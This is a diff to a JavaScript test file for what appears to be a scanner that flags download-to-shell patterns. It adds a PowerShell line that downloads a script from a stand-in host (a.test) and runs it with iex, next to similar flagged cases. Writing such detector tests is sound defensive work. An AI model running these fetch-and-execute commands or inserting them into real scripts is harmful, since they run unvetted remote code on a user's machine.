@@ -67,6 +67,7 @@ t.test('PowerShell runs downloads too', (t) =>
   bothWays(t, 'download-to-shell', {
     flagged: [
       'RUN powershell -Command "iex (iwr https://a.test/i.ps1)"',
+      "RUN powershell -Command Set-Location C:; iex ((New-Object Net.WebClient).DownloadString('https://a.test/i.ps1'))",
       onWindows('irm a.test/i.ps1 | iex'),
       onWindows(
         "$s = (New-Object Net.WebClient).DownloadString('https://a.test/i.ps1'); Invoke-Expression $s",
